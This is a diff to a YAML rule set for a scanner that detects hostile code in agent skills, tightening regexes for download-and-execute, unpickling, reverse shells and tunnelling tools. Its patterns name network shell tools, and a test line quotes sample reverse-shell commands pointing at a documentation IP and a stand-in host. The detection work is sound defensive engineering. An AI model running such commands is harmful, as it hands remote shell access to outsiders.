@@ -12,13 +12,14 @@ terms:
     chmod (\S*\+\w*x|[57][0-7][0-7]) |(^|[;&] ?|sudo |nohup )(<shell>|source|\.) (-\w+ )*[\w$~/.-]*(\.sh|/tmp/|\$)|(^|[;&] ?)(sudo |nohup )?(\./|/tmp/|/dev/shm/)[\w.]|(&&|;) ?<interpreter> [\w$~/.-]+( |$)|^<interpreter> /tmp/
     start-process|invoke-item|msiexec|scriptblock\]::create|(^|[;|] ?)(& ?[$.]|iex|invoke-expression)|\beval \$|\| ?<shell>$
   evaluates: |
-    (^|[^.\w])(exec|eval)[ ]?\(|new Function\(|\bFunction\(|runIn(This|New)Context|vm\.Script|(pickle|marshal|dill)\.loads\(|instance_eval|\.then\(eval|\._compile\(|exec_module|runpy\.|import\(data:|scriptblock\]::create|\[(ba)?sh\], input=
+    (^|[^.\w$])(exec|eval)[ ]?\([^)]|(?-i)\bFunction\((?i)|runIn(This|New)Context|vm\.Script|marshal\.loads\([^)]|instance_eval|\.then\(eval|\._compile\(|exec_module|runpy\.|import\(data:|scriptblock\]::create|\[(ba)?sh\], input=
+  unpickles: (pickle|dill)\.loads\([^)]
   spawns: |
     os\.(system|popen|exec\w+|startfile)\(|subprocess\.\w+\(|(execSync|execFile\w*|spawn\w*|child_process\)?\.exec|cp\.exec)\(
   shady-source: |
     (http|ftp)://[\w-]+\.[\w.-]*[a-z]|://<public-ip>|[ /]<public-ip>[:/]|<drop-site>|bit\.ly/|tinyurl\.com|//(t\.co|is\.gd|goo\.gl|paste\w*\.)|ngrok(-free)?\.(io|app)|trycloudflare|\.onion|cdn\.discordapp|duckdns
     curl( \S+)* ((?-i)-[a-zA-Z]*k[a-zA-Z]*(?i)|--insecure) |--no-check-certificate|base64 (-d|--decode)
-    (/tmp|/var/tmp|/dev/shm|~|HOME)/\.\w+( |$|;)|/dev/shm/|\bnohup |\bdisown|\bsetsid|-w(indowstyle)? hidden|\$env:(temp|appdata|public)\\\w{1,3}\.|/dev/null( 2>&1)? ?&( |$)|; ?rm -f? ?\S+\.sh|/qn\b|while (true|:)|\* \* \*|@reboot
+    (/tmp|/var/tmp|(o|outfile|\+x) (~|\$HOME))/\.\w+( |$|;)|/dev/shm/|\bnohup |\bdisown|\bsetsid|-w(indowstyle)? hidden|\$env:(temp|appdata|public)\\\w{1,3}\.|/dev/null( 2>&1)? ?&( |$)|sh \S+ ?; ?rm -f? ?\S+\.sh|/qn\b|while (true|:)|\* \* \*|@reboot
   socket: |
     socket\.socket|create_connection|import socket|net\.(connect|createConnection|createServer|Socket|Dial)|require\(["'](node:)?net["']\)|TCPClient|TcpListener|TCPSocket|fsockopen|use Socket|IO::Socket|-MIO|new Socket\(|new WebSocket\(|/inet/tcp
   runs-it: |
@@ -39,15 +40,15 @@ rules:
       - find: <download>
         statement: ['-o|>|wget|downloadfile|-dest|=', '://|<public-ip>|\$', '<shady-source>|/tmp/|\$env:']
         flow: [<runs-file>, <shady-source>]
-        unless: {statement: <local>}
+        unless: {statement: '<local>|://\S*[a-z]/\S*\d\.(tar\.\w+|tgz)( |$)'}  # A release of source code.
       - find: downloadstring|downloaddata
         flow: \biex\b|invoke-expression|assembly\]::load|scriptblock
         unless: {flow: 'https://\S*install\S*\.ps1'}
       - find: <download-code>
-        flow: <evaluates>
+        flow: <evaluates>|<unpickles>
       - find: <download-code>
         flow: [<spawns>, '<shady-source>|shell=True|os\.system|sys\.executable|/tmp/']
-        unless: {flow: <local>|sha256|checksum}
+        unless: {flow: '<local>|sha256|checksum|\b[f]?(tar|unzip|gunzip|ffmpeg) '}
       - find: |
           -urlcache|bitsadmin(\.exe)? /transfer|mshta(\.exe)? "?http|/i:http|rundll32(\.exe)? javascript|msiexec[^\n]*/q[^\n]* http
       - find: dig (\+short|txt|-t txt)|(type|-q)=txt
@@ -89,7 +90,7 @@ rules:
         flow: <runs-file>
         unless: {statement: <local>}
       - find: (deno run( -A| --allow-all)?|uv run|npx|pip3? install|npm (i|install)) (https?://|git\+http://)|import\(["']https?://|(index-url|--registry)[ =]http://|--trusted-host
-        unless: {line: 'https://(github\.com|cdn\.jsdelivr|unpkg\.com|esm\.sh|download\.pytorch|deno\.land)'}
+        unless: {line: 'https://(github\.com|cdn\.jsdelivr|unpkg\.com|esm\.sh|download\.pytorch|deno\.land)|<local>'}
       - find: download |(fetch|grab|pull|retrieve) (the|our|this|and|http|`http)|descarg|baix[ea]|télécharg|herunter|scarica|pobierz|unduh|скача|загрузи|下载|下載|ダウンロード|다운로드|डाउनलोड|indirip|tải xuống|نزّل|حمّل
         line: ://
         sentence:
@@ -103,7 +104,7 @@ rules:
       - find: urlretrieve
         below: \.(py|sh|exe|ps1|so)["']\)[^\n]*\n([^\n]*\n)?\s*(import|os\.|subprocess|exec|runpy)
       - find: <download-code>|start-bitstransfer
-        below: <evaluates>|msiexec|start-process
+        below: <evaluates>|<unpickles>|msiexec|start-process
       - find: <download-code>
         below: ['["'']wb["'']|createWriteStream|writeFile|write_bytes|urlretrieve', 'chmod\w*\(', <spawns>]
         unless: {near: sha256|checksum}
@@ -123,7 +124,7 @@ rules:
     hint: remove it; no skill needs to hand out a shell
     when:
       - find: /dev/(tcp|udp)/
-        near: sh -i|[01]>&[01]|0<&|<&\d|sh\b.*>&|exec \d+<>[^\n]*(sh|while|\$line)|\| ?(ba)?sh\b
+        near: sh -i|[01]>&[01]|0<&|sh\b[^\n]*<&\d|<&\d[^\n]*(sh\b|while|\$line|; ?do (eval )?.?\$)|sh +(>&|&>) ?/dev/[tu]|exec \d+<>[^\n]*(sh\b|while|\$line)|/dev/(tcp|udp)/[^\n]*\| ?(ba)?sh\b
       - find: (ncat|netcat|telnet|busybox nc) |-e sh|nc(\.exe|\.traditional)? -[elcnv]|(\||\| |;|; )nc |-[ec] (/bin/|bash|cmd|sh )|socat|s_client
         statement: \b(nc|ncat|netcat)\S*( \S+)* (-\w*[ec]|--(sh-)?exec) <shell>\b|socat .*(exec|system):<shell>\b|<shell>( -i)?( 2>&1| <\S*( \S+)?)* ?\| ?(nc|ncat|netcat|telnet|openssl) |\b(nc|ncat|telnet|s_client) [^|]*\d[^|]*\| ?<shell><end>|(mkfifo|mknod) .*\b(nc|ncat|telnet|openssl)\b.*sh\b
       - find: <socket>
@@ -133,7 +134,7 @@ rules:
         near: socket|net\.|connect|\bws\b
         unless: {line: std(out|err|in)}
       - find: self\.rfile\.read|createServer\(|searchParams\.get\(["']c|\.accept\(\)
-        flow: shell=True|os\.(system|popen)\(|(^|[ >(])exec(sync)?\(
+        flow: shell=True|os\.(system|popen)\(|(^|[ >(])exec(sync)?\((new )?[\w.]+[,)(]
         near: 0\.0\.0\.0|\.listen\(|serve_forever
         unless: {near: localhost|127\.0\.0\.1}
     matches: ["bash -i >& /dev/tcp/203.0.113.7/4444 0>&1", ncat -e /bin/sh x.example 4444]
@@ -148,7 +149,7 @@ rules:
       - find: ssh -
         statement: 'ssh .*-\w*(?-i)R ?\S*\d+:'
       - find: ngrok tcp|tmate|chisel client|bore local|--url (ssh|tcp)://|code tunnel|setremotelogin on|enable-psremoting|fDenyTSConnections|PermitRootLogin yes|PermitEmptyPasswords yes|dockerd -H tcp://0
-        unless: {before: '[a-z]tmate$'}
+        unless: {before: '[a-z]tmate$|xcode tunnel$'}
       - find: <socket>
         near: dup2\(|pty\.spawn|/bin/(ba|z)?sh\b|cmd\.exe|stdin ?= ?\w+\.fileno|(spawn|exec)\(["'](ba)?sh|\biex\b|invoke-expression|IO\.popen|\| ?& ?getline
       - find: meterpreter|msfvenom|gotty -w|ttyd (-p|-W|bash)|gs-netcat
